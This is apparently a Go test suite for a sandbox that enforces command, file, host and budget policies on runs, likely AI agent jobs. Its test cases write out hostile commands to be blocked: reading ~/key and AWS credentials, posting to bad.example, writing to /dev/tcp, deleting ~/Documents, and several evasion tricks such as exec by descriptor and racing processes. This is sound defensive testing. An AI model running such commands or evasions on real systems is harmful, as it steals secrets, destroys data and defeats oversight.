//go:build kernel

package enforce

import (
	"bufio"
	"fmt"
	"io"
	"os/exec"
	"slices"
	"strings"
	"syscall"
	"testing"
	"time"

	"tattle/internal/event"
	"tattle/internal/sys/proc"
	"tattle/test/harness"
	"tattle/test/scriptedmodel"
)

func TestCommands(t *testing.T) {
	each(t, func(t *testing.T, r *rig) {
		r.Write("~/evade.py", evadeScript)
		r.Write("deploy.sh", "#!/bin/sh\n: > deployed\n")
		rec := r.try(`commands: {deny: [mkfifo, "touch bad*", deploy.sh]}`, []attempt{
			{"a program", "mkfifo pipe"},
			{"an argument", "touch -a bad"},
			{"a script", "./deploy.sh"},
			{"through a link", "ln -s /usr/bin/touch poke && ./poke bad"},
			{"under another name", "exec -a ls touch bad"},
			{"by descriptor", evade + "exec_by_descriptor /usr/bin/touch bad"},
			{"from a grandchild", "env sh -c 'echo bad | xargs touch'"},
			{"after a long argument list", "touch -c $(seq 30000) bad"},
			{"with a racing process", evade + "race_exec /usr/bin/touch fin bad"},
		}, []attempt{{"other arguments", "touch good"}})
		r.wantMissing("pipe", "bad", "deployed")
		r.wantBlocked(rec, event.Exec, "/mkfifo")
		if !strings.Contains(rec.Stderr, "mkfifo: Permission denied") {
			t.Errorf("no ordinary error:\n%s", rec.Stderr)
		}
	})
}

// Under sudo the recorder is root, and the launcher and the command are not.
func TestUnderSudo(t *testing.T) {
	r := &rig{Box: harness.New(t, nil), t: t, root: true}
	r.serveHosts()
	r.Write("~/key", secret)
	r.Bind(r.Write(r.Dir+"/passwd", fmt.Sprintf("nobody:x:%d:%[1]d::%s:/bin/bash\n", harness.Nobody, r.Home)), "/etc/passwd")
	r.WithoutRoot()
	r.Env = append(r.Env, fmt.Sprint("SUDO_UID=", harness.Nobody), fmt.Sprint("SUDO_GID=", harness.Nobody))
	rec := r.try("files: {deny: [~/key]}, hosts: {allow: [good.example]}, commands: {deny: [mkfifo]}",
		[]attempt{{"file", "cat ~/key"}, {"host", "curl -sS http://bad.example/"}, {"command", "mkfifo pipe"}},
		[]attempt{{"user", "test $(id -un) = nobody"}, {"allowed host", "curl -fsS -o page https://good.example/"}})
	r.wantBlocked(rec, event.Read, "/key")
	r.wantBlocked(rec, event.Exec, "/mkfifo")
	if start := rec.Run.Start; start.Sensor != "ebpf" || start.Mode != "enforce" {
		t.Errorf("the sensor is %q and the mode %q", start.Sensor, start.Mode)
	}
}

// A paused run has started its script, and waits before the rest of it.
type paused struct {
	*exec.Cmd
	in  io.WriteCloser
	out *bufio.Reader
}

func (r *rig) begin(policy, rest string) *paused {
	p := &paused{Cmd: r.Command(r.enforcing(policy, "echo $$; read; "+rest)...)}
	p.in, _ = p.StdinPipe()
	out, _ := p.StdoutPipe()
	p.out = bufio.NewReader(out)
	r.Start(p.Cmd)
	if _, err := p.out.ReadString('\n'); err != nil {
		r.t.Fatal("the run did not begin:", err)
	}
	return p
}

// resume returns the rest of the script's output, once nothing holds that open.
func (p *paused) resume() string {
	p.in.Close()
	rest, _ := io.ReadAll(p.out)
	return string(rest)
}

// kill kills those of the launcher's helpers that have these names.
func (p *paused) kill(t *testing.T, helpers ...string) {
	var victims []int
	for _, pid := range proc.Family(p.Process.Pid) {
		if argv := proc.Strings(pid, "cmdline"); len(argv) > 1 && slices.Contains(helpers, argv[1]) {
			victims = append(victims, pid)
		}
	}
	if len(victims) == 0 {
		t.Fatalf("found none of %v", helpers)
	}
	for _, pid := range victims {
		_ = syscall.Kill(pid, syscall.SIGKILL)
	}
	for slices.ContainsFunc(victims, proc.Alive) {
		time.Sleep(10 * time.Millisecond)
	}
}

func TestFailsClosed(t *testing.T) {
	const policy = `files: {deny: [~/key], write: [.]}, hosts: {allow: []}, commands: {deny: [mkfifo]}`
	const harm = "echo alive; cat ~/key; echo x > ~/outside; echo x > /dev/tcp/127.0.0.1/7000; mkfifo pipe; echo end"
	for name, helpers := range map[string][]string{
		"recorder": {"__recorder"}, "tracer": {"__tracer"}, "launcher": {"--store"}, "both": {"__recorder", "--store"},
	} {
		t.Run(name, func(t *testing.T) {
			each(t, func(t *testing.T, r *rig) {
				r.Write("~/key", secret)
				r.sink("127.0.0.1:7000")
				p := r.begin(policy, harm)
				p.kill(t, helpers...)
				out := p.resume()
				_ = p.Wait() // it reports the death
				if strings.Contains(out, secret) || r.sunk() != "" {
					t.Errorf("got through: %q, %q", out, r.sunk())
				}
				if name == "recorder" && out != "alive\nend\n" {
					t.Errorf("the command should outlive its recorder, and said %q", out)
				}
				r.wantMissing("~/outside", "pipe")
			})
		})
	}
}

func TestTimeBudget(t *testing.T) {
	each(t, func(t *testing.T, r *rig) {
		rec := r.enforce("budget: {time: 1s}", "(trap '' TERM; setsid sleep 500 &) ; sleep 500")
		if rec.Exit != 128+int(syscall.SIGTERM) || !strings.Contains(rec.Stderr, "its budget of 1s is spent") {
			t.Errorf("%+v", rec.Output)
		}
		for _, e := range rec.Events {
			if e.Kind == event.Gap {
				t.Errorf("the run did not end cleanly: %+v", e)
			}
		}
	})
}

const askModel = `curl -sS -o /dev/null -H content-type:application/json -d '{"model":"claude-sonnet-4-5","max_tokens":9,"messages":[{"role":"user","content":"hi"}]}' http://` +
	harness.PlainModel + "/v1/messages"

func TestTokenBudget(t *testing.T) {
	each(t, func(t *testing.T, r *rig) {
		r.Model.Steps = []scriptedmodel.Step{{Say: "Hello."}}
		for _, budget := range []string{"tokens: 1", "usd: 0.0000001"} {
			if rec := r.enforce("budget: {"+budget+"}", askModel+"; sleep 120"); rec.Exit == 0 || !strings.Contains(rec.Stderr, "its budget is spent") {
				t.Errorf("%s: %+v", budget, rec.Output)
			}
		}
		if rec := r.enforce("budget: {tokens: 1000000}", askModel); rec.Exit != 0 || strings.Contains(rec.Stderr, "was ended") {
			t.Errorf("within the budget: %+v", rec.Output)
		}
		p := r.begin("budget: {tokens: 1000000}", "")
		p.kill(t, "__recorder")
		_, _ = io.ReadAll(p.out) // ends when the script, which still waits, has been ended
		_ = p.Wait()
	})
}

func TestRefusesToStart(t *testing.T) {
	r := &rig{Box: harness.New(t, nil), t: t, root: true}
	for _, c := range []struct{ policy, before, want string }{
		{"", "echo 0 > /proc/sys/user/max_user_namespaces", "cannot enforce files: this machine gives no user namespace"},
		{"", "echo 0 > /proc/sys/user/max_user_namespaces", "user.max_user_namespaces is 0"},
		{"hosts: {allow: []}", "mount -t tmpfs none /dev/net", "cannot enforce hosts.allow: open /dev/net/tun"},
		{"", "exec 7<.", "descriptor 7 is an open folder"},
		{"files: {write: [out]}", "ln -s .. out", "cannot enforce files.write: " + r.Path("out") + " is a link out of the workspace"},
		{"files: {deny: [.]}", "true", "working directory"},
	} {
		// The limit and the mount belong to namespaces that end with the command.
		out := r.Run(append([]string{"unshare", "-Urm", "bash", "-ec", c.before + `; exec "$@"`, "-"}, r.enforcing(c.policy, "touch ran")...)...)
		if out.Exit != 125 || !strings.Contains(out.Stderr, c.want) {
			t.Errorf("want %q, got %+v", c.want, out)
		}
		r.wantMissing("ran", "~/.zshrc")
	}
}

func TestStatusSaysWhatCanBeEnforced(t *testing.T) {
	r := &rig{Box: harness.New(t, nil), t: t, root: true}
	for before, want := range map[string][]string{
		"true":                         {"enforce yes", "hosts   yes"},
		"mount -t tmpfs none /dev/net": {"enforce yes", "hosts   no", "/dev/net/tun"},
		"echo 0 > /proc/sys/user/max_user_namespaces": {"enforce no", "hosts   no", "user.max_user_namespaces"},
	} {
		out := r.Run(append([]string{"unshare", "-Urm", "bash", "-ec", before + `; exec "$@"`, "-"}, r.tattle("status")...)...)
		for _, text := range want {
			if !strings.Contains(out.Stdout, text) {
				t.Errorf("after %s: want %q, got %+v", before, text, out)
			}
		}
	}
}

func TestLearn(t *testing.T) {
	each(t, func(t *testing.T, r *rig) {
		r.serveHosts()
		r.Write("~/.aws/credentials", secret)
		r.Write("~/.cache/tool/index", "")
		r.Write("~/Documents/report", "as it was")
		const job = "set -e; d=$(mktemp -d); curl -fsS -o $d/page https://good.example/; mkdir -p out; wc -l < $d/page > out/$RANDOM; echo x >> ~/.cache/tool/index; rm -r $d"
		for range 3 {
			if out := r.Run(r.tattle("run", "--label", "good=yes", "--", "bash", "-c", job)...); out.Exit != 0 {
				t.Fatalf("%+v", out)
			}
		}
		learnt := r.Run(r.tattle("learn", "--label", "good")...)
		config := r.Write(r.Dir+"/learnt.yaml", learnt.Stdout)
		enforce := func(script string) harness.Output {
			return r.Run(r.tattle("run", "--enforce", "--fail-on", "high", "--config", config, "--", "bash", "-c", script)...)
		}
		if out := enforce(job); out.Exit != 0 {
			t.Errorf("a fourth run: %+v, under %+v", out, learnt)
		}
		out := enforce("cat ~/.aws/credentials; curl -m 60 -d x http://bad.example/; rm -r ~/Documents; echo x > ~/.cache/other; " + job)
		if out.Exit != 3 || strings.Contains(out.Stdout, secret) || r.sunk() != "" {
			t.Errorf("an injected run: %+v; the server got %q", out, r.sunk())
		}
		r.wantContent("~/Documents/report", "as it was")
		r.wantMissing("~/.cache/other")
	})
}
